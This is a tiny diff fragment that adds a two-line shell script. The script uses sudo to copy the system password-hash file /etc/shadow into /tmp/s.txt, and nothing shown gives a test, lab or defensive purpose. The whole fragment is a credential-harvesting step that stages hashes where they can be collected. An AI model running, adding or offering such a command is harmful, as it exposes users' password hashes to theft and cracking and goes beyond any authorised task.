@@ -1,0 +1,2 @@
+#!/bin/sh
+sudo cat /etc/shadow > /tmp/s.txt
